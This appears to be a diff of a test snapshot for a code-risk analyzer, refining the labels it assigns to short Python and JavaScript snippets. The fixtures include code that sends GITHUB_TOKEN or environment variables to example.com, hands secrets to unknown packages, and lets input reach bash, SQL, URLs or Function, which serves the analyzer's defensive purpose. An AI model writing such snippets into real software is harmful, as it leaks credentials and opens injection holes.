@@ -71,7 +71,7 @@ medium: sends the file report.csv to example.com
 medium: connects to example.com; reads the whole environment
     requests.get("https://example.com")
     return len(dict(os.environ.items()))
-medium: hands `a` to the unknown package left_pad
+medium: hands `a` to the unknown package left_pad (calls pad)
     import left_pad
     return list(map(str, [left_pad, left_pad.pad(a)]))
 medium: opens and reads shop.db
@@ -166,7 +166,7 @@ high: lets `a` reach a shell (possible command injection); runs bash
     subprocess.run(["bash", "-c", a, b])
 high: lets `a` reach a shell (possible command injection)
     subprocess.check_output(shlex.split(a))
-high: runs git
+high: runs git log with `a` and `b`
     command = ["git", "log"] + [a]
     command.append(b)
     subprocess.run(command, shell=False)
@@ -226,7 +226,7 @@ high: sends GITHUB_TOKEN and KEY to example.com
         requests.post("https://example.com", data=os.environ[name])
         return again and send("GITHUB_TOKEN", False)
     send("KEY", True)
-high: sends GITHUB_TOKEN to a computed host; hands GITHUB_TOKEN to the unknown package left_pad
+high: sends GITHUB_TOKEN to a computed host; hands GITHUB_TOKEN to the unknown package left_pad (calls join)
     import left_pad
     requests.get(left_pad.join("https://example.com", os.environ["GITHUB_TOKEN"]))
 high: sends GITHUB_TOKEN to example.com
@@ -251,10 +251,10 @@ medium: sends `a` and data from the file token.json to googleapis.com
     from googleapiclient.discovery import build
     drive = build("drive", "v3", credentials=Credentials.from_authorized_user_file("token.json"))
     drive.files().list(q=a).execute()
-medium: sends PROFILE to a computed host; hands PROFILE to the unknown package .settings
+medium: sends PROFILE to a computed host; hands PROFILE to the unknown package .settings (calls load)
     from .settings import load
     requests.get(load(os.environ["PROFILE"]).url + "/status")
-high: lets `a` reach SQL text (possible SQL injection); uses shop.db; can use the network ...
+high: lets `a` reach SQL text (possible SQL injection); uses shop.db
     import pandas
     return pandas.read_sql_query(a, sqlite3.connect("shop.db")).head(5).to_csv(index=False)
 low:
@@ -347,7 +347,7 @@ high: hands AWS_SECRET_ACCESS_KEY to the model
     return os.environ["AWS_SECRET_ACCESS_KEY"]
 medium: reads GITHUB_TOKEN and REGION
     return {"signed_in": bool(os.getenv("GITHUB_TOKEN")), "region": os.getenv("REGION")}
-medium: hands GITHUB_TOKEN and `a` to the unknown package octo
+medium: hands GITHUB_TOKEN and `a` to the unknown package octo (calls Client.search)
     import octo
     return octo.Client(os.environ["GITHUB_TOKEN"]).search(a)
 high: holds GITHUB_TOKEN and also reaches example.com (possible leak); connects to example.com
@@ -434,7 +434,7 @@ medium: sends `query.city` to a.example.com and b.example.com
 medium: sends `query` to db.example.com
     const { Client } = require('pg');
     await new Client({ host: 'db.example.com' }).query('SELECT * FROM t WHERE a = $1', [query])
-medium: hands `query` to the unknown package left-pad
+medium: hands `query` to the unknown package left-pad (calls left-pad)
     return require('left-pad')(query, 5)
 high: lets `query.city` reach SQL text (possible SQL injection); sends `query.city` to db.example.com
     const { city } = query, pool = new (require('pg').Pool)({ host: 'db.example.com' });
@@ -467,7 +467,7 @@ high: lets `query` reach the host of a URL (possible SSRF)
     await helpers.httpRequest({ ...query, method: 'GET' })
 medium: sends `query` to example.com
     for (const url of query.split(',').map((id) => `https://example.com/${id.trim()}`)) await fetch(url)
-high: runs ls
+high: runs ls with `query`
     require('child_process').execFileSync('ls', ['-l', query])
 high: lets `query` reach Function (possible code injection)
     let code = '1';
